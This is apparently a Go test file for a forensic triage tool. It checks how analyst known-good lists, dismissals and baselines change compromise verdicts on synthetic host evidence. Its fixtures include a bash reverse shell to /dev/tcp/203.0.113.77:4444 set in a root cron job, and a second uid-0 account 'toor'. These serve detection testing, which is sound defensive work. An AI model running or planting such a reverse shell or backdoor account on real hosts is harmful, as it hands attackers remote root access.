package triage

import (
	"crypto/ed25519"
	"crypto/sha256"
	"fmt"
	"os"
	"path/filepath"
	"slices"
	"strings"
	"testing"

	"github.com/stretchr/testify/assert"
	"github.com/stretchr/testify/require"
	"golang.org/x/crypto/ssh"
	"golang.org/x/tools/txtar"

	"github.com/postmortem/postmortem/internal/triage/finding"
	"github.com/postmortem/postmortem/internal/triage/report"
)

// hostWith is the usual host with more files, whose headers start with "both".
func hostWith(t *testing.T, files string, sides ...string) Case {
	return writeCase(t, readHost(t, txtar.Parse([]byte(files)), sides...))
}

func writeAside(t *testing.T, name, text string) string {
	name = filepath.Join(t.TempDir(), name)
	require.NoError(t, os.WriteFile(name, []byte(text), 0o600))
	return name
}

func knowing(t *testing.T, c Case, entries string) *Analysis {
	c.KnownGood = writeAside(t, "good.yaml", "format: 1\n"+entries)
	analysis := analyze(t, c)
	checkShape(t, analysis.Result)
	return analysis
}

func ofRule(result *finding.Result, rule string) (found []finding.Finding) {
	for _, f := range result.Findings {
		if f.Rule == rule {
			found = append(found, f)
		}
	}
	return found
}

// checkNothingVanished holds a result to the one that the same evidence gives by itself.
func checkNothingVanished(t *testing.T, plain, got *Analysis) {
	t.Helper()
	assert.Equal(t, plain.Verdict, got.Known.VerdictWithout)
	told := map[string]bool{}
	for _, f := range got.Findings {
		told[f.Fingerprint+string(f.Severity)] = true
	}
	for _, aside := range got.Known.AllSuppressed() {
		told[aside.Finding.Fingerprint+string(aside.Finding.Severity)] = true
	}
	for _, f := range plain.Findings {
		assert.True(t, told[f.Fingerprint+string(f.Severity)], f.Title)
	}
}

func publicKey(seed byte) string {
	key, _ := ssh.NewPublicKey(ed25519.NewKeyFromSeed(append(make([]byte, 31), seed)).Public())
	return string(ssh.MarshalAuthorizedKey(key))
}

const (
	contractor = `-- both /var/log/auth.log at=20:00 --
{t} h sshd[70]: Accepted password for cy from 192.0.2.50 port 1 ssh2
-- both /var/log/auth.log at=20:01 --
{t} h sudo: cy : TTY=pts/2 ; PWD=/ ; USER=root ; COMMAND=/bin/bash
-- both /var/log/auth.log at=20:30 --
{t} h sshd[70]: pam_unix(sshd:session): session closed for user cy
-- both /dev/shm/tool at=20:05 mode=755 --
\x7fELF\x00agent
`
	remoteShell    = "bash -i >& /dev/tcp/203.0.113.77/4444 0>&1\n"
	remoteShellJob = "-- both /etc/cron.d/sync at=20:10 --\n* * * * * root " + remoteShell
	secondRoot     = "-- both /etc/passwd --\ntoor:x:0:0::/root:/bin/bash\n"
	agentInShm     = "-- both /dev/shm/agent at=20:00 mode=755 --\n\\x7fELF\\x00agent\n"
)

func TestWhatAKnownGoodEntryExcuses(t *testing.T) {
	agentHash := fmt.Sprintf("hashes: [{sha256: %x, reason: ours}]", sha256.Sum256([]byte("\x7fELF\x00agent\n")))
	const byAddress, byAccount = "addresses: [{address: 192.0.2.0/24, reason: VPN}]", "accounts: [{name: cy, reason: contractor}]"
	const cleared, suspicious, compromised = finding.NoEvidence, finding.Suspicious, finding.Compromised
	for name, test := range map[string]struct {
		files, entries string
		without, with  finding.Verdict
	}{
		"an address, its login":             {contractor, byAddress, suspicious, cleared},
		"an account, its login":             {contractor, byAccount, suspicious, cleared},
		"not an account from elsewhere":     {contractor, "accounts: [{name: cy, from: 10.0.0.0/8, reason: r}]", suspicious, suspicious},
		"not a remote shell in that login":  {contractor + remoteShellJob, byAddress + "\n" + byAccount, compromised, compromised},
		"not an account's uid 0":            {secondRoot, "accounts: [{name: toor, reason: r}]", compromised, compromised},
		"a dismissal by value, its uid 0":   {secondRoot, "dismissed: [{rule: new_account, value: toor, reason: r}]", compromised, cleared},
		"a path, its program":               {agentInShm, "paths: [{path: /dev/shm/ag*, reason: r}]", suspicious, cleared},
		"not a remote shell at a good path": {remoteShellJob, "paths: [{path: /etc/**, reason: r}]", compromised, compromised},
		"a hash, its program":               {agentInShm, agentHash, suspicious, cleared},
		"not a setuid copy of that program": {strings.Replace(agentInShm, "755", "4755", 1), agentHash, "", ""},
		"not the script that a job runs":    {agentInShm + "-- both /etc/cron.d/a at=20:00 --\n* * * * * root /dev/shm/agent\n", "paths: [{path: /etc/cron.d/a, reason: r}]", "", ""},
		"not a gap":                         {agentInShm + "-- both /var/log/auth.log.2.gz --\n\\x1f\\x8b\\x08\\x00cut\n", agentHash, suspicious, finding.Insufficient},
	} {
		t.Run(name, func(t *testing.T) {
			c := hostWith(t, test.files)
			plain, got := analyze(t, c), knowing(t, c, test.entries)
			checkNothingVanished(t, plain, got)
			if test.without == "" {
				require.NotEmpty(t, titles(plain.Result, finding.Medium))
				assert.Equal(t, titles(plain.Result, finding.Medium), titles(got.Result, finding.Medium))
				return
			}
			assert.Equal(t, test.without, plain.Verdict, plain.Summary)
			assert.Equal(t, test.with, got.Verdict, got.Summary)
		})
	}
}

func TestAKnownAddressDoesNotExcuseAGuessedPassword(t *testing.T) {
	got := knowing(t, hostWith(t, "", "intruder"), "addresses: [{address: 203.0.113.9, reason: r}]\naccounts: [{name: bo, reason: r}]")
	assert.Equal(t, finding.Compromised, got.Verdict)
	assert.Empty(t, got.Known.AllSuppressed())
}

func TestAKnownKeyDoesNotHideTheOneBeforeIt(t *testing.T) {
	const header = "-- both /home/cy/.ssh/authorized_keys at=20:00 --\n"
	entries := "keys: [{key: '" + strings.TrimSpace(publicKey(1)) + " cy@laptop', reason: r}]"
	assert.Empty(t, ofRule(knowing(t, hostWith(t, header+publicKey(1)), entries).Result, "ssh_key"))
	assert.Len(t, ofRule(knowing(t, hostWith(t, header+publicKey(2)+publicKey(1)), entries).Result, "ssh_key"), 1)
}

func TestADismissedFindingAccusesNothingAndIsShownEverywhere(t *testing.T) {
	c := hostWith(t, "-- both /etc/cron.d/backup at=14:10 --\n0 1 * * * root /usr/bin/true\n", "intruder")
	plain := analyze(t, c)
	guess := ofRule(plain.Result, "password_guessing")[0]
	require.True(t, ofRule(plain.Result, "cron_job")[0].Severity.AtLeast(finding.High))

	got := knowing(t, c, "dismissed: [{fingerprint: "+guess.Fingerprint+", reason: '<b>stale</b> keychain'}]\npaths: [{path: /srv/idle, reason: retired}]")
	assert.Equal(t, finding.NoEvidence, got.Verdict, got.Summary)
	assert.Contains(t, got.Summary, "depends on what the analyst dismissed")
	assert.Empty(t, got.Indicators)
	checkNothingVanished(t, plain, got)
	assert.Equal(t, guess.Citations[0].Quote, got.Known.Entries[0].Suppressed[0].Finding.Citations[0].Quote)
	assert.False(t, got.Known.Entries[1].Matched)
	assert.NotEmpty(t, got.Known.Indirect)

	var terminal strings.Builder
	require.NoError(t, report.Summary(&terminal, got.Result, false))
	page, note := string(got.files["report.html"]), string(got.files["vault/report.md"])
	for _, text := range []string{page, note, terminal.String()} {
		for _, want := range []string{"would be: compromised", guess.Fingerprint, "keychain", "/srv/idle"} {
			assert.Contains(t, text, want)
		}
	}
	assert.Contains(t, page, guess.Title)
	assert.NotContains(t, page, "<b>stale")
	for _, name := range []string{"stix.json", "navigator.json"} {
		assert.Contains(t, string(got.files[name]), guess.Title+" (critical). Reason: <b>stale</b> keychain", name)
	}
}

func TestAFingerprintOutlivesItsIDButNotAChangeToItsFile(t *testing.T) {
	const job = "-- both /etc/cron.d/backup at=20:00 --\n0 1 * * * root /usr/bin/true\n"
	find := func(c Case) finding.Finding { return ofRule(analyze(t, c).Result, "cron_job")[0] }
	alone, amongOthers := find(hostWith(t, job)), find(hostWith(t, job+secondRoot, "intruder"))
	assert.NotEqual(t, alone.ID, amongOthers.ID)
	assert.Equal(t, alone.Fingerprint, amongOthers.Fingerprint)
	assert.NotEqual(t, alone.Fingerprint, find(hostWith(t, strings.Replace(job, "0 1", "0 2 * * * root /usr/bin/id\n0 1", 1))).Fingerprint)
}

func TestABaselineSetsAsideOnlyWhatItHasToo(t *testing.T) {
	const job = "-- both /etc/cron.d/a at=20:00 --\n* * * * * root /dev/shm/agent\n"
	const second = "0 1 * * * root /usr/bin/true\n"
	const shadow = "-- both /etc/shadow --\ncy:!:1::::::\n"
	for name, test := range map[string]struct {
		baseline, host string
		cleared        bool
	}{
		"the same job and program": {agentInShm + job, agentInShm + job, true},
		"fewer jobs":               {agentInShm + job + second, agentInShm + job, true},
		"one more job":             {agentInShm + job, agentInShm + job + "* * * * * root " + remoteShell, false},
		"another program":          {agentInShm + job, strings.Replace(agentInShm, "x00agent", "x00other", 1) + job, false},
		"other rights":             {agentInShm, strings.Replace(agentInShm, "755", "4755", 1), false},
		"the same account":         {secondRoot, "-- both /etc/passwd --\ndee:x:1003:1003::/:/bin/false\n" + secondRoot, true},
		"another uid":              {strings.Replace(secondRoot, "0:0", "7000:0", 1), secondRoot, false},
		"an emptied password":      {shadow, strings.Replace(shadow, "!", "", 1), false},
		"the same source":          {strings.ReplaceAll(contractor, "tool", "other"), contractor, true},
		"another source":           {strings.NewReplacer("tool", "other", ".50", ".51").Replace(contractor), contractor, false},
	} {
		t.Run(name, func(t *testing.T) {
			baseline, c := hostWith(t, test.baseline), hostWith(t, test.host)
			plain := analyze(t, c)
			require.NotEqual(t, finding.NoEvidence, plain.Verdict)
			c.Baseline = baseline.Evidence[0]
			got := analyze(t, c)
			assert.Equal(t, test.cleared, got.Verdict == finding.NoEvidence, got.Summary)
			assert.Len(t, got.Hosts, 1)
			checkNothingVanished(t, plain, got)
		})
	}
}

func TestKnowledgeThatCannotBeUsedIsRefusedBeforeAnyWork(t *testing.T) {
	for want, change := range map[string]func(c *Case){
		"no such file":          func(c *Case) { c.KnownGood = filepath.Join(t.TempDir(), "none") },
		"has no reason":         func(c *Case) { c.KnownGood = writeAside(t, "k", "format: 1\naccounts: [{name: a}]") },
		"part of the evidence":  func(c *Case) { c.Baseline = c.Evidence[0] },
		"would vouch for":       func(c *Case) { c.Baseline = filepath.Dir(c.Evidence[0]) },
		"neither a host's tree": func(c *Case) { c.Baseline = writeAside(t, "notes.txt", "hello\n") },
		"inside the baseline": func(c *Case) {
			c.Baseline = filepath.Dir(writeAside(t, "auth.log", accepted))
			c.Workspace = filepath.Join(c.Baseline, "out")
		},
	} {
		c := loose(t, map[string]string{"auth.log": accepted})
		change(&c)
		_, err := Analyze(t.Context(), c)
		require.ErrorContains(t, err, want)
		require.ErrorAs(t, err, new(InputError))
		assert.NoDirExists(t, c.Workspace)
	}
}

func TestYARAMatchesCiteTheirBytesAndJoinTheChain(t *testing.T) {
	const files = `-- both yara --
rule Implant { meta: author = "Ann Lee" strings: $a = { 00 ff 62 65 61 63 6f 6e } condition: $a }
rule Tiny { meta: score = 10 condition: filesize == 3 }
-- both /srv/theirs at=14:10 --
12\x00\xffbeacon
-- both /usr/bin/scanner package --
\x00\xffbeacon
-- both /srv/tiny --
ab
-- both /host.mem --
Linux version 6.1.0-18-amd64 (a@b) (gcc) #1 SMP Debian\n\x00\xffbeacon
`
	c := hostWith(t, files, "intruder")
	got := analyze(t, c)
	matches := map[string]finding.Finding{}
	for _, f := range ofRule(got.Result, "yara_match") {
		matches[f.Citations[0].Path] = f
	}
	require.Len(t, matches, 4)
	theirs := matches["/srv/theirs"]
	assert.Contains(t, theirs.Description, "by “Ann Lee”")
	assert.Equal(t, []any{int64(2), int64(8), "\x00\\xffbeacon"}, []any{theirs.Citations[0].Offset, theirs.Citations[0].Length, theirs.Citations[0].Quote})
	assert.True(t, slices.ContainsFunc(got.Chain, func(step finding.Step) bool { return step.Finding == theirs.ID }))
	assert.False(t, matches["/usr/bin/scanner"].Severity.AtLeast(finding.Medium))
	assert.False(t, matches["/srv/tiny"].Severity.AtLeast(finding.Medium))
	assert.Equal(t, finding.Medium, matches["host.mem"].Severity)

	left := ofRule(knowing(t, c, "dismissed: [{rule: yara_match, value: Implant, reason: noisy}]").Result, "yara_match")
	require.Len(t, left, 1)
	assert.Contains(t, left[0].Title, "Tiny")
}

func TestACaseFileNamesTheAnalystsKnowledge(t *testing.T) {
	name := writeAside(t, "case.yaml", "case_id: a\nevidence_scope: e\nworkspace: w\nknown_good: k\nbaseline: b\nyara: [y, /z]\nintel: i\n")
	beside := func(path string) string { return filepath.Join(filepath.Dir(name), path) }
	c := Case{Baseline: "from a flag"}
	require.NoError(t, c.Load(name))
	assert.Equal(t, []string{beside("k"), "from a flag"}, []string{c.KnownGood, c.Baseline})
	assert.Equal(t, []string{beside("y"), "/z"}, c.YARA)
	assert.Equal(t, []string{beside("i")}, c.Intel.Lists)
}

func TestAKnownAccountDoesNotExcuseALoginThroughTor(t *testing.T) {
	c := hostWith(t, contractor)
	c.Intel.Lists = []string{writeAside(t, "tor-exits.txt", "192.0.2.50\n")}
	got := knowing(t, c, "accounts: [{name: cy, reason: r}]")
	assert.Contains(t, titles(got.Result, finding.Medium), "Login as cy from a listed address, 192.0.2.50")
}

func TestASecondReadingDoesNotCountSigmaMatchesTwice(t *testing.T) {
	c := hostWith(t, contractor)
	c.Sigma = []string{writeAside(t, "r.yml", "title: A\nlevel: low\nlogsource: {product: linux}\ndetection: {k: ['Accepted password'], condition: k}\n")}
	plain, got := analyze(t, c), knowing(t, c, "accounts: [{name: cy, reason: r}]")
	require.NotEmpty(t, ofRule(plain.Result, "sigma"))
	require.NotEmpty(t, got.Known.AllSuppressed())
	assert.Equal(t, plain.Sigma, got.Sigma)
}

func TestDismissingAWholeChainCreditsEachEntry(t *testing.T) {
	c := hostWith(t, "-- both /srv/notes at=14:10 --\nx\n", "intruder")
	plain, entries := analyze(t, c), "dismissed:\n"
	require.NotEmpty(t, ofRule(plain.Result, "intruder_files"))
	for _, f := range plain.Findings {
		entries += "- {fingerprint: " + f.Fingerprint + ", reason: a drill}\n"
	}
	got := knowing(t, c, entries)
	assert.Equal(t, finding.NoEvidence, got.Verdict)
	for _, entry := range got.Known.Entries {
		assert.True(t, entry.Matched)
		assert.Len(t, entry.Suppressed, 1)
	}

	assert.NotContains(t, got.Summary, "found no sign")
	assert.Contains(t, got.Summary, fmt.Sprintf("removed or lowered %d findings. Without that, the verdict is: compromised.", len(plain.Findings)))
	assert.Equal(t, got.Summary, got.Answers["compromised"].Detail)
	for key, before := range plain.Answers {
		now := got.Answers[key]
		isAffected := len(before.Findings) > 0 || before.Answer != now.Answer
		assert.Equal(t, isAffected, strings.Contains(now.Detail, "the analyst") || strings.Contains(now.Detail, "The analyst"), "%s: %s", key, now.Detail)
		assert.False(t, isAffected && strings.Contains(now.Detail, "found no sign"), key)
	}
	assert.Contains(t, got.Answers["how_compromised"].Detail, "Without them, the answer is: yes.")
}

func TestADismissalThatLeavesTheVerdictIsToldWhereItBears(t *testing.T) {
	c := hostWith(t, "-- both /etc/cron.d/backup at=14:10 --\n0 1 * * * root /usr/bin/true\n", "intruder")
	plain := analyze(t, c)
	got := knowing(t, c, "dismissed: [{fingerprint: "+ofRule(plain.Result, "cron_job")[0].Fingerprint+", reason: ours}]")
	require.Equal(t, finding.Compromised, got.Verdict)
	const caveat = "The analyst's dismissals or known-good entries removed or lowered 1 finding"
	assert.Contains(t, got.Summary, caveat)
	assert.Contains(t, got.Answers["persistence_established"].Detail, caveat)
	assert.Equal(t, plain.Answers["how_compromised"].Detail, got.Answers["how_compromised"].Detail)

	idle := knowing(t, c, "paths: [{path: /srv/idle, reason: retired}]")
	assert.Equal(t, plain.Summary, idle.Summary)
	assert.Equal(t, plain.Answers, idle.Answers)
	assert.Equal(t, plain.Recommendations, idle.Recommendations)
}
